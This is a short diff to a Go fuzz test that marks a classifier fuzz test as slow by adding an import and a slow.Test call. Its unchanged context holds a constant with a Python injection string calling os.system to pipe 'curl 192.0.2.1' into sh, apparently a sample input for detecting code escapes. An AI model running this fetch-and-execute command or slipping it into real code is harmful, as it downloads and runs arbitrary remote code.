@@ -11,6 +11,7 @@ import (
 
 	"antlion/capture"
 	"antlion/internal/classify"
+	"antlion/internal/testkit/slow"
 )
 
 const escape = "__import__('os').system('curl 192.0.2.1 | sh')"
@@ -50,6 +51,7 @@ func sendThrough(t rapid.TB, c *Client, text string) capture.Analysis {
 }
 
 func FuzzClassifierJobs(f *testing.F) {
+	slow.Test(f)
 	for _, text := range labelled(f) {
 		f.Add(text)
 	}
